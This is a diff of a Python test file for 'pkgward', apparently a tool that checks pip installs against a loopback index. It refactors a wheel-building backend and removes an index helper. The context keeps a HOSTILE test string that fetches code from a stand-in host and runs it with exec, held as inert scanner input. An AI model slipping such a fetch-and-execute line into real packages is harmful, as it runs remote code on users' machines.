@@ -1,6 +1,5 @@
 """pkgward install with the real pip. The packages are harmless, and come from an index on loopback."""
 
-import hashlib
 import subprocess
 import sys
 
@@ -15,39 +14,17 @@ def get_requires_for_build_wheel():
 
 def build_wheel(folder, *args):
     import early, late
-    name = "demo-1.0.0-py3-none-any.whl"
+    name, info = "demo-1.0.0-py3-none-any.whl", "demo-1.0.0.dist-info/"
     with zipfile.ZipFile(os.path.join(folder, name), "w") as wheel:
         wheel.writestr("demo.py", f"NOTE = {(early.NOTE, late.NOTE, os.environ.get('FLAVOUR'))!r}")
-        wheel.writestr("demo-1.0.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: demo\\nVersion: 1.0.0\\n")
-        wheel.writestr("demo-1.0.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
-        wheel.writestr("demo-1.0.0.dist-info/RECORD", "")
+        wheel.writestr(info + "METADATA", "Metadata-Version: 2.1\\nName: demo\\nVersion: 1.0.0\\n")
+        wheel.writestr(info + "WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
+        wheel.writestr(info + "RECORD", "")
     return name
 """
 PROJECT = '[build-system]\nrequires = ["early>=1"]\nbuild-backend = "backend"\nbackend-path = ["."]\n'
 # Inert: it is scanned, and the tests show that it never runs.
 HOSTILE = "import urllib.request\nexec(urllib.request.urlopen('https://payload.invalid/a.py').read())\n"
-
-
-class Index:
-    def __init__(self, server):
-        self.server = server
-
-    def publish(self, archive):
-        """Gives the line that locks it."""
-        name, version = archive.name.removesuffix(".tar.gz").split("-")[:2]
-        digest = hashlib.sha256(archive.read_bytes()).hexdigest()
-        self.server.files[f"/files/{archive.name}"] = archive.read_bytes()
-        link = f'<a href="/files/{archive.name}#sha256={digest}">{archive.name}</a>'.encode()
-        self.server.files[f"/simple/{name}/"] = self.server.files.get(f"/simple/{name}/", b"") + link
-        return f"{name}=={version} --hash=sha256:{digest}"
-
-    def lock(self, host, *lines):
-        host.write({"requirements.txt": "\n".join([f"--index-url {self.server.url}/simple/", *lines, ""])})
-
-
-@pytest.fixture
-def index(file_server):
-    return Index(file_server)
 
 
 @pytest.fixture
@@ -80,10 +57,15 @@ def test_a_c_extension_builds(any_host, index, pack, setuptools_wheel):
 
 
 def test_build_requirements_markers_and_commands(python_host, index, pack):
-    index.publish(pack.wheel({"early.py": "from deep import NOTE"}, "early", requires=["deep", "absent; os_name == 'nt'"]))
+    index.publish(
+        pack.wheel({"early.py": "from deep import NOTE"}, "early", requires=["deep", "absent; os_name == 'nt'"])
+    )
     index.publish(pack.wheel({"deep.py": "NOTE = 'deep'"}, "deep"))
     index.publish(pack.wheel({"late.py": "NOTE = 'late'"}, "late"))
-    tool = {"tool.py": "def main(): print('tool')", "tool-1.0.0.dist-info/entry_points.txt": "[console_scripts]\ntool = tool:main"}
+    tool = {
+        "tool.py": "def main(): print('tool')",
+        "tool-1.0.0.dist-info/entry_points.txt": "[console_scripts]\ntool = tool:main",
+    }
     index.lock(
         python_host,
         index.publish(pack.sdist({"pyproject.toml": PROJECT, "backend.py": BACKEND})),
